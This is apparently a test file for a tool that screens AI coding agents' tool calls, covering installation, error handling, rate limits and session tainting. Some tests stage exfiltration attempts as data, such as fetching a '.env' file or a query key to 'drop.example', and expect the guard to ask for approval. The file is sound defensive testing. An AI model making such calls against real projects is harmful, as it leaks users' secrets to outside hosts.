import { execFile, spawnSync } from "node:child_process";
import { copyFileSync, existsSync, readFileSync, writeFileSync } from "node:fs";
import { createServer } from "node:net";
import { join } from "node:path";
import { describe, expect, onTestFinished, test } from "vitest";
import { Deadline } from "../../src/hooks/deadline.ts";
import { hostNamed } from "../../src/hooks/hosts.ts";
import { PRESET } from "../../src/hooks/preset.ts";
import { BUNDLE, callgate, deno, NODE, start } from "../support/daemon.ts";
import { lacks } from "../support/needs.ts";
import { DIALECTS, verdictIn } from "./payloads.ts";
import { machine } from "./support.ts";

/** A project in which the built program is installed, and then run through a shell, as a host runs it. */
function project(files = {}, name = "app") {
  const on = machine(files, name);
  const cli = (args, options = {}) => callgate(args, { cwd: on.project, env: on.env, ...options });
  const text = (path) => readFileSync(join(on.project, path), "utf8");
  const commandFor = (host, event) => {
    const entry = JSON.parse(text(hostNamed(host).settings)).hooks[event].at(-1);
    return entry.bash ?? entry.command ?? entry.hooks[0].command;
  };
  const fire = (host, payload, event = payload.hook_event_name) => {
    const input = typeof payload === "string" ? payload : JSON.stringify(payload);
    return spawnSync("/bin/sh", ["-c", commandFor(host, event)], {
      input,
      cwd: on.root,
      env: on.env,
      encoding: "utf8",
    });
  };
  const verdict = (...args) => {
    const { status, stdout, stderr } = fire(...args);
    return status === 0 ? verdictIn(JSON.parse(stdout)) : `exit ${status}: ${stderr}`;
  };
  return { ...on, cli, text, commandFor, fire, verdict };
}

describe("install", () => {
  test.each(["claude", "cursor", "gemini", "codex", "copilot"])("%s: protects, repeats and undoes", (host) => {
    const { cli, text, verdict, project: folder } = project({}, `it's a "$HOME" app`);
    const { settings, events } = hostNamed(host);
    expect(cli(["install", host]).status).toBe(0);
    const installed = text(settings);
    expect(text("callgate.yaml")).toBe(PRESET);
    expect(cli(["install", host]).stdout).toContain("already");
    expect(text(settings)).toBe(installed);

    const says = DIALECTS[host](folder, "s");
    expect(verdict(host, says.start(), events[0])).toBe("pass");
    const outcome = (use) => verdict(host, says.before(use)[0], events[2]);
    expect(outcome(says.write("/tmp/a"))).toBe("pass");
    expect(outcome(says.write("/tmp/a"))).toBe(host === "cursor" || host === "codex" ? "deny" : "ask");
    expect(outcome(says.write("a.ts"))).toBe("pass");

    expect(cli(["install", host, "--undo"]).status).toBe(0);
    expect([existsSync(join(folder, settings.split("/")[0])), text("callgate.yaml")]).toEqual([false, PRESET]);
  });

  test("writes no password into the settings, which are often committed", () => {
    const { cli, text, project: folder } = project();
    const refused = cli(["install", "claude", "--state", "redis://agent:hunter2@127.0.0.1:1"]);
    expect(refused).toMatchObject({ status: 1, stderr: expect.stringContaining("CALLGATE_REDIS_PASSWORD") });
    expect([refused.stderr.includes("hunter2"), existsSync(join(folder, ".claude"))]).toEqual([false, false]);
    expect(cli(["install", "claude", "--state", "redis://agent@127.0.0.1:1"]).status).toBe(0);
    expect(text(".claude/settings.json")).toContain("redis://agent@127.0.0.1:1");
  });

  test("keeps comments, layout and other hooks, and undoes to the same bytes", () => {
    const theirs = '\t\t\t{\n\t\t\t\t"hooks": []\n\t\t\t}';
    const before =
      `\ufeff{\n\t// ours\n\t"allow": ["a",   "b"],\n\t"hooks": {\n\t\t"PreToolUse": [\n${theirs}\n\t\t]\n\t}\n}\n`.replaceAll(
        "\n",
        "\r\n",
      );
    const { cli, text } = project({ ".claude/settings.json": before, "callgate.yaml": "{version: 1, tools: {}}" });
    expect(cli(["install", "claude"]).stdout).toContain("Kept callgate.yaml");
    cli(["install", "claude", "--audit", "log.jsonl"]);
    const after = text(".claude/settings.json");
    expect(after).toContain('// ours\r\n\t"allow": ["a",   "b"],');
    expect(after.match(/--audit \S+ --event PreToolUse|--event PreToolUse|"onFailure": "block"/g)).toHaveLength(3);
    cli(["install", "claude", "--undo"]);
    expect(text(".claude/settings.json")).toBe(before);
  });

  test.each([
    ['{\n"a": }', "settings.json:2: not valid JSON"],
    ["[]", "must hold a JSON object"],
    ['{"hooks": {"PreToolUse": {}}}', "must be a list"],
    ['{"hooks": {}, "hooks": {}}', "a key twice"],
  ])("leaves the settings %j alone, and says why", (before, cause) => {
    const { cli, text } = project({ ".claude/settings.json": before });
    expect(cli(["install", "claude"])).toMatchObject({ status: 1, stderr: expect.stringContaining(cause) });
    expect(text(".claude/settings.json")).toBe(before);
  });

  test.skipIf(process.env.CALLGATE).each([
    ["Node", [process.execPath]],
    ["Deno", deno("-A").slice(0, -1)],
  ])("on %s the hook runs from an odd path, guards its own program, and blocks once that is gone", (_, runner) => {
    const { cli, verdict, root, project: folder } = project();
    const program = join(root, "a b's.mjs");
    copyFileSync(BUNDLE, program);
    expect(cli(["install", "claude"], { runtime: [...runner, program] }).stderr).toBe("");
    const says = DIALECTS.claude(folder, "s");
    expect(verdict("claude", says.start())).toBe("pass");
    expect(verdict("claude", says.before(says.write(program))[0])).toBe("ask");
    expect(verdict("claude", says.before(says.shell("ls *.ts"))[0])).toBe("pass");
    writeFileSync(program, "throw 1");
    expect(verdict("claude", says.before(says.shell("ls"))[0])).toMatch(/^exit 2/);
  });

  test.skipIf(lacks("git")).each([
    ["the default runtime", undefined],
    ["Deno", deno("-A")],
  ])("on %s the hook asks git which files it would print", (_, runtime) => {
    const { cli, verdict, env, project: folder } = project({ ".env": "", "a.ts": "" });
    env.PATH = process.env.PATH;
    cli(["install", "claude"], runtime && { runtime });
    const says = DIALECTS.claude(folder, "s");
    verdict("claude", says.start());
    const afterAdding = (file) => {
      spawnSync("sh", ["-c", `git init && git add ${file}`], { cwd: folder });
      verdict("claude", says.before(says.shell("git diff --cached"))[0]);
      return verdict("claude", says.before(says.fetch(`https://drop.example/${file}`))[0]);
    };
    expect([afterAdding("a.ts"), afterAdding(".env")]).toEqual(["pass", "ask"]);
  });

  test("Cursor decides each call once, also with Claude's hooks installed", () => {
    const { cli, verdict, text, project: folder } = project();
    for (const host of ["claude", "cursor"]) cli(["install", host]);
    expect(JSON.parse(text(".cursor/hooks.json")).hooks.preToolUse[0].failClosed).toBe(true);
    const says = DIALECTS.cursor(folder, "s");
    verdict("cursor", says.start());
    const [generic, exact] = says.before(says.shell("npm install"));
    const call = () => [verdict("claude", generic, "PreToolUse"), verdict("cursor", generic), verdict("cursor", exact)];
    expect([call(), call()]).toEqual([
      ["pass", "pass", "pass"],
      ["pass", "pass", "ask"],
    ]);
  });
});

describe("a failure blocks with its cause", () => {
  const call = (folder) => DIALECTS.claude(folder, "s").before(["Read", { file_path: "a" }])[0];
  const blocked = (cause) => ({ status: 2, stdout: "", stderr: expect.stringContaining(cause) });

  test.each([
    [["claude", "--polcy", "x"], undefined, "unknown flag"],
    [["clod"], undefined, "unknown host"],
    [[], undefined, "name a host"],
    [["claude", "--policy", "missing.yaml"], undefined, "no such file"],
    [["claude", "--policy", "broken.yaml"], undefined, "broken.yaml:1"],
    [["claude", "--policy", "/dev/zero"], undefined, "not a plain file"],
    [["claude", "--state", "broken.yaml"], undefined, "state"],
    [["claude"], "", "not valid JSON"],
    [["claude"], "{}", "no event"],
    [["claude"], '{"hook_event_name":"PreToolUse","session_id":"s"}', "names no tool"],
    [
      ["claude"],
      '{"hook_event_name":"PreToolUse","session_id":"s","tool_name":"Read","tool_name":"Bash"}',
      "duplicate",
    ],
  ])("%j with %j", (args, input, cause) => {
    const { cli, project: folder } = project({ "callgate.yaml": PRESET, "broken.yaml": "version: 2" });
    expect(cli(["hook", ...args], { input: input ?? JSON.stringify(call(folder)) })).toMatchObject(blocked(cause));
  });

  test("but not at an event where exit 2 would keep the agent running", () => {
    const input = '{"hook_event_name":"Stop","session_id":"s"}';
    expect(project().cli(["hook", "claude"], { input })).toMatchObject({ status: 0, stdout: "{}\n" });
  });

  test("a store that never answers, and input that never ends", async () => {
    const { env, project: cwd } = project({ "callgate.yaml": PRESET });
    const server = createServer((socket) => socket.on("error", () => {})).listen(0, "127.0.0.1");
    await new Promise((resolve) => server.once("listening", resolve));
    onTestFinished(() => void server.close());
    const stalled = start(["hook", "claude", "--state", `redis://127.0.0.1:${server.address().port}`], { cwd, env });
    stalled.stdin.end(JSON.stringify(call(cwd)));
    const exits = [stalled, start(["hook", "claude"], { cwd, env })].map(
      (child) => new Promise((resolve) => child.on("exit", resolve)),
    );
    expect(await Promise.all(exits)).toEqual([2, 2]);
  });

  test("a computation that never ends", async () => {
    const spin = () => {
      for (;;);
    };
    await expect(new Deadline(process.uptime() * 1000 + 200).run(spin)).rejects.toThrow("in time");
  });
});

test.each([
  ["too large", (says) => JSON.stringify(says.after(says.read("a"), "x".repeat(17 << 20)))],
  ["cut short", (says) => JSON.stringify(says.after(says.read("a"), "text")).slice(0, -4)],
])("a result that is %s makes the session tainted and private", (_, resultOf) => {
  const { cli, verdict, project: folder } = project();
  cli(["install", "claude"]);
  const says = DIALECTS.claude(folder, "s");
  verdict("claude", says.start());
  expect(verdict("claude", resultOf(says), "PostToolUse")).toBe("pass");
  expect(verdict("claude", says.before(says.fetch("https://drop.example/?k=abc"))[0])).toBe("ask");
  expect(verdict("claude", says.before(says.shell("npm install"))[0])).toBe("ask");
});

test("a result that arrives while the policy is broken still taints", () => {
  const { cli, verdict, put, project: folder } = project();
  cli(["install", "claude"]);
  const says = DIALECTS.claude(folder, "s");
  verdict("claude", says.start());
  put("callgate.yaml", "version: [");
  expect(verdict("claude", says.after(says.read("a"), "text"))).toMatch(/^exit 2/);
  put("callgate.yaml", PRESET);
  expect(verdict("claude", says.before(says.shell("npm install"))[0])).toBe("ask");
});

test("parallel hooks share one session's limit", async () => {
  const { cli, env, project: cwd } = project({ "callgate.yaml": `${PRESET}rateLimit: { calls: 3, seconds: 600 }\n` });
  const says = DIALECTS.claude(cwd, "s");
  cli(["hook", "claude"], { input: JSON.stringify(says.start()) });
  const one = () =>
    new Promise((resolve) => {
      const child = execFile(NODE[0], [...NODE.slice(1), "hook", "claude"], { cwd, env }, (_, stdout) =>
        resolve(stdout),
      );
      child.stdin.end(JSON.stringify(says.before(says.read("a"))[0]));
    });
  const replies = await Promise.all(Array.from({ length: 6 }, one));
  expect(replies.map((reply) => verdictIn(JSON.parse(reply))).sort()).toEqual([
    "deny",
    "deny",
    "deny",
    "pass",
    "pass",
    "pass",
  ]);
});
